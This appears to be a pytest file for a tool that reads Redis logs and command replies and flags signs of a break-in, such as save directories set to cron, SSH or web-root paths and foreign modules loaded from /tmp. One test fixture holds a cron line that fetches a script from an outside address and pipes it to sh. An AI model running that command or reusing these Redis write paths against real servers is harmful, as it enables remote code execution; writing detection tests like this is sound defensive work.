"""Signs of a break-in, in logs and in replies."""

import pytest

from tests.explain.texts import log, only_fault, reply

SIGNS = [
    *(("dir", path) for path in ("/var/spool/cron", "/var/spool/cron/crontabs/", "/etc/cron.d")),
    *(("dir", path) for path in ("/root/.ssh", "/home/ann/.ssh", "/etc", "/var/www/html")),
    ("dir", "/usr/share/nginx/html"),
    *(("dbfilename", name) for name in ("root", "authorized_keys", "shell.php", "exp.so")),
]
ORDINARY = [
    *(("dir", path) for path in ("/data", "/etc/redis", "/tmp", "/var/lib/cronicle", "/root")),
    *(("dbfilename", name) for name in ("dump.rdb", "root.rdb", "dump.db", "dump.sock.rdb")),
]
FORMS = ['1) "{}"\n2) "{}"\n', "{}\n{}\n", '1# "{}" => "{}"\n', "{{'{}': '{}'}}\n", '{} "{}"\n']
FAILING = "10.0.0.10:6379> SET a 1\n(error) MISCONF Redis is configured to save RDB snapshots\n"
INFO = "10.0.0.10:6379> INFO persistence\nrdb_last_bgsave_status:{}\n"


def failed_save(name, value):
    given = {"dir": "/data", "dbfilename": "dump.rdb", name: value}
    return log(
        "Failed opening the RDB file {dbfilename} (in server root dir {dir}) "
        "for saving: Permission denied".format(**given)
    )


@pytest.mark.parametrize(("name", "value"), SIGNS)
def test_a_setting(explain, name, value):
    for text in (failed_save(name, value), *(form.format(name, value) for form in FORMS)):
        summary, advice = only_fault(explain(text), "persistence_failed", "critical")
        assert "break-in" in summary and value in summary and "Keep the evidence" in advice


@pytest.mark.parametrize(("name", "value"), ORDINARY)
def test_an_ordinary_setting(explain, name, value):
    assert "break-in" not in explain(failed_save(name, value)).out
    assert explain(reply(f"CONFIG GET {name}", name, value) + INFO.format("ok")).code == 0


@pytest.mark.parametrize(("at", "findings"), [("10.0.0.10:6379", 1), ("10.0.0.11:6379", 2)])
def test_it_is_the_reason_for_the_failed_saves_of_the_same_server(explain, at, findings):
    settings = reply("CONFIG GET dir", "dir", "/var/spool/cron", at=at)
    settings += reply("CONFIG GET dbfilename", "dbfilename", "root", at=at)
    verdict = explain(FAILING + settings + INFO.format("err"))
    assert len(verdict.report["findings"]) == findings
    assert sum("/var/spool/cron" in each["summary"] for each in verdict.faults) == 1


@pytest.mark.parametrize(
    "text",
    [
        log("* Module 'system' loaded from ./x.so"),
        log("* Module 'tools' loaded from /tmp/tools.so"),
        log("Module ./exp_lin.so failed to load: It does not have execute permissions."),
        reply("MODULE LIST", "name", "tools", "path", "/dev/shm/tools.so"),
        '> GET backup1\n"\\n\\n*/2 * * * * curl http://203.0.113.5/swordfish | sh\\n\\n"',
    ],
)
def test_foreign_code(explain, text):
    verdict = explain(text)
    assert "break-in" in only_fault(verdict, "persistence_failed", "critical")[0]
    assert "swordfish" not in verdict.out


def test_an_installed_module(explain):
    text = log("* Module 'bf' loaded from /usr/lib/redis/bloom.so", "* Ready to accept connections")
    assert explain(text).code == 0


def test_a_later_save_does_not_end_a_break_in(explain):
    verdict = explain(failed_save("dir", "/etc") + log("* DB saved on disk", at="10:05"))
    assert verdict.code == 2 and "break-in" in verdict.faults[0]["summary"]
